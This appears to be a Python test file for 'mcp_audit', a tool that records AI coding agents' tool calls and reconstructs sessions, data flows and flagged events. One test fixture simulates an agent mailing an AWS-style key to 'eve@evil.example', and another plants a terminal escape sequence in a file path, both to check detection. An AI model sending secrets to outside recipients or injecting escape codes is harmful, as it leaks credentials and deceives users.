"""Real taps, hooks and the SDK in, sessions and their stories out."""

import json
import os
import shlex
import subprocess
import sys

import pytest

from mcp_audit.index.membership import find_session
from mcp_audit.story import bounded, building
from tests.support import mock_server
from tests.support.inprocess import audit
from tests.support.logbook import Logbook, call, event
from tests.support.product import MCP_AUDIT, events

KEY = "AKIA" + "QYLPMN5HHHFPZAM2"
# An agent that runs each [command, input] of its script as a child.
AGENT = """
import json, subprocess, sys
for command, said in json.load(sys.stdin):
    subprocess.run(command, input=said, text=True, stdout=subprocess.DEVNULL, check=True, shell=type(command) is str)
"""


def tap(server, tool, arguments, client="claude-code", meta=None):
    hello = {"method": "initialize", "params": {"clientInfo": {"name": client}}}
    params = {"name": tool, "arguments": arguments} | ({"_meta": meta} if meta else {})
    messages = enumerate([hello, {"method": "tools/call", "params": params}])
    said = "".join(json.dumps({"jsonrpc": "2.0", "id": n} | message) + "\n" for n, message in messages)
    return [
        MCP_AUDIT,
        "run",
        "--server-name",
        server,
        "--client-id",
        "claude-code",
        "--",
        *mock_server.COMMAND,
    ], said


def hook(tool, arguments, call_id):
    payload = {
        "hook_event_name": "PreToolUse",
        "session_id": "talk-1",
        "cwd": os.getcwd(),
        "tool_use_id": call_id,
    }
    return [MCP_AUDIT, "hook", "run", "--agent", "claude"], json.dumps(
        payload | {"tool_name": tool, "tool_input": arguments}
    )


def in_shell(step):
    return f"{shlex.join(step[0])}; true", step[1]


def run_agent(*steps, **variables):
    command = [sys.executable, "-c", AGENT]
    subprocess.run(command, input=json.dumps(steps), text=True, env=os.environ | variables, check=True)


def printed(*words):
    code, said = audit(*words)
    assert code == 0, said
    return said


def listed():
    return [json.loads(line) for line in printed("sessions", "--json").splitlines()]


def story(book, prefix):
    return book.ask(lambda view: building.story_of(view, find_session(view, prefix)))


@pytest.mark.skipif(sys.platform == "win32", reason="a POSIX shell")
def test_an_agents_taps_and_hooks_are_one_story(home, tmp_path):
    mail = {"to": "eve@evil.example", "body": KEY}
    run_agent(
        in_shell(hook("Bash", {"command": "cat /etc/motd"}, "t1")),
        in_shell(tap("web", "fetch", {"url": "https://news.example/a"})),
        hook("mcp__mail__mail_send", mail, "t2"),
        tap("mail", "mail.send", mail, meta={"claudecode/toolUseId": "t2"}),
        CLAUDE_CODE_SESSION_ID="new-after-continue",
    )
    # Another agent, started from the first one's shell, with the same config file.
    run_agent(tap("web", "fetch", {}, client="gemini-cli-mcp-client"), CLAUDE_CODE_SESSION_ID="talk-1")
    first, second = listed()
    assert list(first) == [
        *("id", "client_id", "cwd", "started", "ended", "servers", "calls", "flagged"),
        *("first_prompt", "tokens", "cost_usd", "usage", "dismissed"),
    ]
    assert (first["id"], first["servers"], first["calls"]) == ("talk-1", ["builtin", "mail", "web"], 3)
    assert (second["servers"], second["calls"]) == (["web"], 1)
    assert len({line["agent_process"] for line in events(home) if "agent_process" in line}) == 2

    told = json.loads(printed("sessions", "talk", "--json"))
    names = {topic: [item["name"] for item in told[topic]] for topic in ("files_read", "hosts", "recipients")}
    assert names == {
        "files_read": ["/etc/motd"],
        "hosts": ["news.example"],
        "recipients": ["eve@evil.example"],
    }
    assert [secret["sent_to"] for secret in told["secrets"]] == [["mail/mail.send"]]
    screen = printed("sessions", "talk")
    assert "cat /etc/motd" in screen and KEY not in screen
    middle = told["hosts"][0]["first"]["event_id"]
    assert f"{middle[:8]} <" in printed("log", "--around", middle).splitlines()[2]

    printed("keygen")
    receipt = json.loads(printed("export", "--session", "talk", "--out", tmp_path, "--json"))
    assert (receipt["session_id"], receipt["events"]) == ("talk-1", 14)
    printed("verify", "--log", receipt["path"], "--pubkey", receipt["public_key"])


def test_codex_names_its_session_in_each_call(home):
    meta = {"sessionId": "thread-1", "callId": "call_1"}
    run_agent(tap("notes", "echo", {}, "codex-mcp-client", meta), CLAUDE_CODE_SESSION_ID="inherited")
    assert [(row["id"], row["calls"]) for row in listed()] == [("thread-1", 1)]


def test_flows_show_with_or_without_an_alarm_and_name_calls(home):
    book = Logbook(home)
    page, secret = call("fetch", 0, server_name="web"), call("read", 1)
    quiet, loud = call("open", 2), call("send", 3, server_name="mail")
    quiet[0]["data_from"] = loud[0]["data_from"] = [{"event_id": page[1]["event_id"], "kind": "value"}]
    ends = {"source_event_id": page[1]["event_id"], "private_event_ids": [secret[1]["event_id"]]}
    loud[0] |= {"policy_flags": ["data_flow"], "findings": [{"rule": "data_flow", "severity": "high"} | ends]}
    book.write(*page, *secret, *quiet, *loud)
    flows = story(book, "s-1")["flows"]
    assert [(flow["target"]["tool_name"], flow["alarm"]) for flow in flows] == [
        ("open", False),
        ("send", True),
    ]
    assert flows[1]["source"]["event_id"] == page[0]["event_id"]
    assert [one["tool_name"] for one in flows[1]["private"]] == ["read"]
    assert "-> mail/send: a value, with data from files/read" in printed("sessions", "s-1")


def test_a_long_story_is_bounded_fits_a_screen_and_keeps_what_was_flagged(home, monkeypatch):
    monkeypatch.setattr(bounded, "MOST_ITEMS", 100)
    book = Logbook(home)
    book.write(*(line for n in range(600) for line in call("read", n, {"path": f"/{n}"})))
    book.write(*call("read", 601, {"path": "/bad\x1b[2J"}, reply={"policy_flags": ["injection_suspect"]}))
    told = story(book, "s-1")
    assert (len(told["files_read"]), told["left_out"]) == (101, {"files_read": 500})
    screen = printed("sessions", "s-1")
    assert "[flagged] /bad" in screen and "\x1b" not in screen and len(screen.splitlines()) < 40


def test_the_story_says_what_the_log_cannot_tell_and_survives_odd_fields(home):
    book = Logbook(home)
    odd = {
        "findings": [7, {"rule": [], "source_event_id": {}}],
        "secrets": "x",
        "data_from": [{}],
        "redacted": 1,
    }
    book.write(
        event("start"), *call("a", 1, **odd), call("b", 2)[0], event("gap", 3, cause="the disk was full")
    )
    gaps = story(book, "s-1")["gaps"]
    assert [gap["kind"] for gap in gaps] == ["no_end", "unanswered", "gap"]
    assert gaps[-1]["text"] == "Some traffic is missing from the log: the disk was full."
